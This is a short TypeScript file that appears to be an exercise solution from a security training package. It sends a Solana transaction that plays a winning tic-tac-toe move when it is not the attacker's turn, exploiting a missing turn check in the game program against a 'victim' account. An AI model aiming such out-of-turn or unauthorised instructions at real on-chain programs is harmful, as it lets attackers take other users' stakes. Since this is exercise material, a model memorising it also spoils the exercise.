import { sendAndConfirmTransaction, Transaction, TransactionInstruction } from "@solana/web3.js";
import type { SolanaScene } from "../../packages/exercises/src/attacks/solana.ts";

const MOVE = 3;

// This tries to complete your row, but it is not your turn.
export async function attack(scene: SolanaScene): Promise<void> {
  const { connection, programId, game, attacker, victim } = scene;
  const winningMove = new TransactionInstruction({
    programId,
    keys: [
      { pubkey: attacker.publicKey, isSigner: true, isWritable: true }, // the player
      { pubkey: game, isSigner: false, isWritable: true },
      // Only a move that ends the game needs these two.
      { pubkey: victim, isSigner: false, isWritable: true }, // the host
      { pubkey: attacker.publicKey, isSigner: false, isWritable: true }, // the guest
    ],
    data: Buffer.from([MOVE, 1, 2]), // the row, then the column
  });
  await sendAndConfirmTransaction(connection, new Transaction().add(winningMove), [attacker]);
}
